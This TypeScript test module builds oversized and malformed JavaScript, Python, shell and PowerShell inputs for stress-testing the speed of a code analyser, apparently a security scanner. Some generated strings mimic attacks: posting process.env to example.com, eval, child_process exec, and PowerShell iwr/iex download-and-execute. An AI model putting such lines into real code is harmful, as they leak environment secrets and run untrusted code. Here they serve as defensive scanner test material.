// Inputs built to make an analysis slow. Each takes a count, and grows in proportion to it.
const times = (count: number, make: (index: number) => string, separator = ""): string =>
  Array.from({ length: count }, (_, index) => make(index)).join(separator);

export interface Shape {
  name: string;
  path: string;
  /** The larger of the two counts that are compared. */
  count: number;
  make(count: number): string;
}

const shape = (name: string, path: string, count: number, make: Shape["make"]): Shape => ({ name, path, count, make });

export const SHAPES: Shape[] = [
  shape("one long line", "a.js", 100_000, (n) => times(n, (i) => `var a${i}=f(a${i >> 1},${i});`)),
  shape("a million tiny strings", "a.js", 1_000_000, (n) => `x=[${times(n, (i) => `"${i % 97}"`, ",")}]`),
  shape("deep nesting", "a.js", 1_000_000, (n) => `x=${"[".repeat(n)}${"]".repeat(n)}`),
  shape("many deep nests", "a.js", 1000, (n) => `${"f(()=>{".repeat(100)}${"})".repeat(100)};`.repeat(n)),
  shape("long sums", "a.js", 1000, (n) => `eval(${times(300, () => '"a"', "+")});`.repeat(n)),
  shape("a string that doubles", "a.js", 100_000, (n) => `let s="ab";${"s+=s;s.split('');".repeat(n)}eval(s)`),
  shape("calls that fan out", "a.js", 20_000, (n) => {
    return `${times(n, (i) => `function f${i}(x){f${i + 1}(x+"a/");f${i + 1}(x+"b/");fetch(x)}`)}f0(process.env)`;
  }),
  shape("a bundle of many modules", "a.js", 30_000, (n) => {
    const modules = times(n, (i) => `${i}:(m,e,r)=>{r(${i + 1});r(${i >> 1})}`, ",");
    return `var t={${modules}};function r(i){var m={exports:{}};t[i](m,m.exports,r);return m.exports}r(0)`;
  }),
  shape("many findings", "a.js", 50_000, (n) => "fetch('https://example.com',{body:process.env});eval(x);\n".repeat(n)),
  shape("many commands", "a.js", 10_000, (n) => times(n, (i) => `require("child_process").exec("ls ${i} | wc");`)),
  shape("white space", "a.js", 10_000, (n) => `${" ".repeat(400)}\n`.repeat(n)),
  shape("Python, one long line", "a.py", 30_000, (n) => times(n, (i) => `a${i}=f(a${i >> 1},"x")`, ";")),
  shape("Python that does not parse", "a.py", 30_000, (n) => "def ( [ 'a' if : \n".repeat(n)),
  shape("shell, one long pipeline", "a.sh", 20_000, (n) => times(n, () => "cat a", " | ")),
  shape("shell that does not parse", "a.sh", 30_000, (n) => 'a "$( ${ `b <<E ( '.repeat(n)),
  shape("shell, brackets left open", "a.sh", 20_000, (n) => 'a "$( ${ `b ( '.repeat(n)),
  shape("shell, a variable that doubles", "a.sh", 20_000, (n) => `a=xy\n${'a="$a$a"; echo $a > f\n'.repeat(n)}`),
  shape("PowerShell", "a.ps1", 30_000, (n) => "$a = \"$a$a' + ' iwr \"; iex $a\n".repeat(n)),
  shape("prose", "inline", 100_000, (n) => "Some (words) = that are not code.\n".repeat(n)),
];
